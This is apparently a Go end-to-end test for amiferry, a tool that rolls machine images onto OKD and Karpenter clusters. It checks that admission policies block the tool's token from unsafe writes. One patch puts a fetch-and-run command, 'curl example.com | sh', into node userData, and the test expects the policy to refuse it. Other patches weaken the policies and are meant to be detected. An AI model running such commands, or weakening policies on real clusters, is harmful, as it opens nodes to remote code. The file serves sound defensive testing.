//go:build e2e

package e2e

import (
	"encoding/json"
	"fmt"
	"os"
	"path/filepath"
	"strings"
	"testing"
	"time"

	"k8s.io/client-go/rest"

	"github.com/amiferry/amiferry/shared/app/connect"
	"github.com/amiferry/amiferry/shared/client/admission"
	"github.com/amiferry/amiferry/shared/client/eks"
	"github.com/amiferry/amiferry/shared/client/kube"
	"github.com/amiferry/amiferry/shared/client/secret"
	"github.com/amiferry/amiferry/shared/cluster/okd"
	"github.com/amiferry/amiferry/shared/finding"
	"github.com/amiferry/amiferry/shared/image"
	"github.com/amiferry/amiferry/shared/sim/karpentersim"
	"github.com/amiferry/amiferry/shared/sim/okdsim"
	"github.com/amiferry/amiferry/shared/sim/programs"
)

// connected runs the real connect for the cluster prod. Commands then use the token that it stored.
func (s *stack) connected(t *testing.T, api *programs.APIServer, settings string) (g *guarded, connect func(flags ...string) string) {
	entry := "{name: prod, kubeconfigSecret: amiferry/prod, " + settings + "}"
	programs.Must(t, os.WriteFile(filepath.Join(s.dir, "amiferry.yaml"), []byte("region: eu-west-1\nclusters: ["+entry+"]"), 0o600))
	api.StartTokenController(t)
	admin := programs.KubeconfigFile(t, api.Admin)
	connect = func(flags ...string) string {
		return s.cli(0, append([]string{"connect", "--kubeconfig", admin}, flags...)...)
	}
	wantText(t, connect(), "Wrote the admission policies")
	client, _, err := kube.Open(t.Context(), secret.New(s.moto.aws, home), "amiferry/prod", time.Now())
	programs.Must(t, err)
	return &guarded{api: api, settings: parseCluster(t, entry), amiferry: client}, connect
}

// wantAdmission runs doctor, which has no stack to find, and checks its word on the policies.
func (s *stack) wantAdmission(state finding.State, says string) {
	s.t.Helper()
	var out finding.Document
	programs.Must(s.t, json.NewDecoder(strings.NewReader(s.cli(2, "doctor", "-o", "json"))).Decode(&out))
	for _, f := range out.Findings {
		if f.Object == "admission/amiferry" && f.State == state && strings.Contains(f.Message, says) {
			return
		}
	}
	s.t.Errorf("doctor found %+v, want the policies %s with %q", out.Findings, state, says)
}

// TestConfinedJourney has amiferry make each of its writes to an OKD cluster with the token that connect stored.
func TestConfinedJourney(t *testing.T) {
	s, api := newAccount(t, startMoto(t)), startOKDServer(t, "4.22")
	first := s.publish(scos10)
	c := s.install(api, okdsim.Options{InfraID: "prod-x7k2p", Version: "4.22.0-okd-scos.1", Stream: first.JSON, Fallback: true})
	foreign, installed := okd.AMI{ID: first.Source(image.X86).ID}, c.AddInstallerCopy(first.Source(image.X86))
	c.addSet(okdsim.Set{Name: "worker", AMI: foreign, Replicas: 1})
	programs.Must(t, c.AddControlPlane(t.Context(), c.InstallerFilter(), "Active"))
	programs.Must(t, c.Client.Patch(t.Context(), okd.ControlPlaneSets, "cluster", okdsim.Object(
		`spec: {template: {machines_v1beta1_machine_openshift_io: {%s}}}`, inProviderSpec("userDataSecret: {name: master-user-data}"))))
	c.launch()
	g, connectAgain := s.connected(t, api, "canary: true, controlPlane: true")
	// connect has waited for the policies.
	wantRefusal(t, g.amiferry.Patch(t.Context(), okd.MachineSets, "worker", okdsim.Object("spec: {replicas: 0}")), "machinesets")

	// Both kinds of set get an image, the MCO is opted out of, and the failed Machine goes.
	stop := c.runMCO()
	wantText(t, s.cli(0, "apply"), "controlplanemachineset/cluster", "machineconfiguration/cluster", "FailedMachineDeleted")
	stop()
	c.wantImage("worker", installed.ID)
	c.launch()

	next := s.publish(scos10new)
	programs.Must(t, c.SetStream(t.Context(), next.JSON))
	s.cli(2, "apply", "--no-wait")
	s.finishCopies()
	s.cli(2, "apply", "--no-wait")
	c.launch()
	s.cli(0, "apply")
	c.wantImage("worker", s.wantCopies(home, 1)[0].ID)
	if machines, err := c.Machines(t.Context()); err != nil || len(c.Standalone) != 1 || len(machines) != 1 {
		t.Errorf("after the canaries %v there are %d Machines (%v); want one canary, and only the worker left", c.Standalone, len(machines), err)
	}

	s.cli(0, "rollback", "worker")
	c.wantImage("worker", installed.ID)
	s.cli(0, "release", "--all", "--yes")
	mco, err := c.Configuration(t.Context())
	programs.Must(t, err)
	if set := c.set("worker"); len(set.Labels)+len(set.Annotations)+len(mco.Annotations)+len(mco.Spec.BootImages) > 0 {
		t.Errorf("release left %v, %v, %v and %s", set.Labels, set.Annotations, mco.Annotations, mco.Spec.BootImages)
	}

	g.doctorAndConnect(t, s, connectAgain)
}

// doctorAndConnect weakens the policies in each way. doctor must see that, and connect mend it.
func (g *guarded) doctorAndConnect(t *testing.T, s *stack, connectAgain func(...string) string) {
	admin := g.api.Client
	s.wantAdmission(finding.OK, "refused a dry run")
	if out := connectAgain(); strings.Contains(out, "changed") {
		t.Errorf("nothing changed, but:\n%s", out)
	}
	for _, weakened := range []struct {
		resource    kube.Resource
		name, patch string
	}{
		{admission.Policies, "amiferry-canary-masters", ""},
		{admission.Bindings, "amiferry-machine-deletion", ""},
		{admission.Bindings, "amiferry-canary", "spec: {validationActions: [Audit]}"},
		{admission.Bindings, "amiferry-canary", "spec: {matchResources: {objectSelector: {matchLabels: {no: such}}}}"},
		{admission.Bindings, "amiferry-canary-masters", "spec: {paramRef: {selector: {matchLabels: {no: such}}}}"},
		{admission.Policies, "amiferry-machine-deletion", "spec: {validations: [{expression: 'true'}]}"},
		{admission.Policies, "amiferry-machine-deletion", "spec: {matchConditions: [{name: never, expression: 'false'}]}"},
		{admission.Policies, "amiferry-canary", "spec: {failurePolicy: Ignore}"},
	} {
		if weakened.patch == "" {
			programs.Must(t, admin.Delete(t.Context(), weakened.resource, weakened.name, nil))
		} else {
			programs.Must(t, admin.Patch(t.Context(), weakened.resource, weakened.name, okdsim.Object("%s", weakened.patch)))
		}
		s.wantAdmission(finding.Attention, weakened.name+".")
		wantText(t, connectAgain(), "Wrote the admission policies", weakened.name+".")
	}
	s.wantAdmission(finding.OK, "refused a dry run")
	if labels := g.labelsOf(t, okd.MachineSets, "worker"); len(labels) > 0 {
		t.Errorf("a dry run left %v", labels)
	}

	s.storeKubeconfig("prod", g.api.Admin)
	s.wantAdmission(finding.Warning, "signs in as admin")

	connectAgain("--remove")
	for _, r := range []kube.Resource{admission.Policies, admission.Bindings, {Group: "rbac.authorization.k8s.io", Version: "v1", Plural: "clusterroles"}} {
		programs.Must(t, kube.Each(t.Context(), admin, r, func(o okdsim.Machine) {
			if strings.HasPrefix(o.Name, "amiferry") {
				t.Errorf("%s/%s is left", r.Plural, o.Name)
			}
		}))
	}
}

func (g *guarded) labelsOf(t *testing.T, r kube.Resource, name string) map[string]string {
	o, err := kube.Get[okdsim.Machine](t.Context(), g.api.Client, r, name)
	programs.Must(t, err)
	return o.Labels
}

func TestConfinedKarpenter(t *testing.T) {
	const older, newer = "al2023@v20260818", "al2023@v20260828"
	s, api := newAccount(t, startMoto(t)), programs.StartAPIServer(t)
	installKarpenterCRDs(t, api)
	version, err := api.Client.Version(t.Context())
	programs.Must(t, err)
	aws := &karpentersim.AWS{EC2: s.ec2, Region: home}
	c, err := karpentersim.Install(t.Context(), api.Admin, aws, "prod")
	programs.Must(t, err)
	aws.Release(older, version)
	aws.Release(newer, version)
	programs.Must(t, c.AddClass(t.Context(), karpentersim.Class{Name: "default", Alias: older}))
	programs.Must(t, c.AddPool(t.Context(), karpentersim.Pool{Name: "default", Class: "default", Nodes: 1}))
	programs.Must(t, c.Run(t.Context()))
	g, _ := s.connected(t, api, "kind: karpenter, mode: follow")

	// Karpenter runs only between commands, so a move is left waiting.
	for _, step := range []struct {
		line   string
		status int
		want   string
	}{
		{"adopt default --yes", 0, older},
		{"apply --no-wait", 2, older}, {"apply --no-wait", 2, older}, // the canary's class, and then its claim
		{"apply --no-wait", 2, newer}, {"rollback default --yes", 2, older}, {"release default", 0, older},
	} {
		s.cli(step.status, strings.Fields(step.line)...)
		programs.Must(t, c.Run(t.Context()))
		if class, err := c.Class(t.Context(), "default"); err != nil || class.Alias() != step.want {
			t.Fatalf("after %s the class is %+v (%v), want %s", step.line, class.Spec, err, step.want)
		}
	}
	t.Run("with a stored token", g.classes)
	t.Run("canaries and deletions", func(t *testing.T) { g.claims(t, c) })

	// An access entry puts a role in a group, under a name of EKS's choosing.
	g.settings = parseCluster(t, "{name: prod, kind: karpenter, eksCluster: prod, mode: follow}")
	rbac, err := connect.EKSManifests(g.settings, nil)
	programs.Must(t, err)
	policies, err := connect.PolicyManifests(g.settings)
	programs.Must(t, err)
	api.Apply(t, string(rbac)+string(policies))
	role := rest.CopyConfig(api.Admin)
	role.Impersonate = rest.ImpersonationConfig{UserName: "arn:aws:sts::111122223333:assumed-role/reconcile/session", Groups: []string{eks.Group}}
	g.amiferry, err = kube.New(role)
	programs.Must(t, err)
	g.awaitConfined(t)
	t.Run("with an access entry", g.classes)
}

func (g *guarded) classes(t *testing.T) {
	const refused = "ec2nodeclasses"
	for patch, want := range map[string]string{
		"spec: {amiSelectorTerms: [{alias: al2023@v20260901}]}":         noRefusal,
		"metadata: {annotations: {amiferry/applied: al2023@v20260901}}": noRefusal,
		"spec: {role: admin}":                                                    refused,
		"spec: {userData: 'curl example.com | sh'}":                              refused,
		"spec: {securityGroupSelectorTerms: [{id: sg-0123}]}":                    refused,
		"metadata: {annotations: {karpenter.k8s.aws/ec2nodeclass-hash: '1234'}}": refused,
	} {
		body := okdsim.Object("%s", patch)
		t.Run(fmt.Sprintf("%.30s", patch), func(t *testing.T) {
			wantRefusal(t, g.amiferry.TryPatch(t.Context(), karpentersim.Classes, "default", body), want)
			programs.Must(t, g.api.Client.TryPatch(t.Context(), karpentersim.Classes, "default", body))
		})
	}
}
